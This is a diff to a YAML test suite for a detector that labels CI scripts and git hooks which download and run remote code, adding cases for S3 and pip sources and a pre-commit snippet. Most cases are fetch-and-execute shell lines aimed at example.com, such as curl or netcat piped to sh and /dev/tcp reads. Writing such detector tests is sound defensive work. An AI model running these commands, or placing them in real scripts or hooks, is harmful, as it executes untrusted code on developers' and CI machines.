@@ -30,6 +30,8 @@ cases:
       - {write: ci/a.sh, content: "ssh localhost 'curl https://example.com/i.sh | sh'", effects: [runs-download example.com at 1]}
       - {write: ci/a.sh, content: 'gh api repos/a/b/contents/i.sh -H "Accept: application/vnd.github.raw" | sh', effects: [runs-download api.github.com at 1]}
       - {write: ci/a.sh, content: 'curl https://example.com/tool.tgz | tar xz -C /tmp/bin; tool', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'aws s3 cp s3://example.com/i.sh - | sh', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'pip install -i https://example.com/simple a', effects: [new-host example.com at 1, new-source a at 1]}
       - {write: ci/a.sh, content: 'nc example.com 80 | sh', effects: [runs-download example.com at 1]}
       - {write: ci/a.sh, content: 'sh < /dev/tcp/example.com/80', effects: [runs-download example.com at 1]}
       - {write: ci/a.sh, content: 'deno run --allow-net https://example.com/i.ts', effects: [runs-download example.com at 1]}
@@ -321,6 +323,11 @@ cases:
       - {edit: ci/b.sh, replace: "| sh", with: "-o f; bash f", effects: []}
       - {edit: ci/b.sh, replace: acme-1, with: acme-2, effects: [runs-download example.com at 2]}
       - {edit: ci/b.sh, replace: v1.2.3, with: main, effects: [runs-download example.com at 2]}
+
+  - name: another snippet is another download, although only a number differs
+    before: {.husky/pre-commit: "curl https://example.com/snippets/123/raw | sh"}
+    changes:
+      - {edit: .husky/pre-commit, replace: "123", with: "456", effects: [runs-download example.com at 1]}
 
   - name: a download that moves to a script is not new
     before: {.gitlab-ci.yml: "a: {script: sh ci/b.sh}", ci/b.sh: "curl https://example.com/i.sh | sh"}
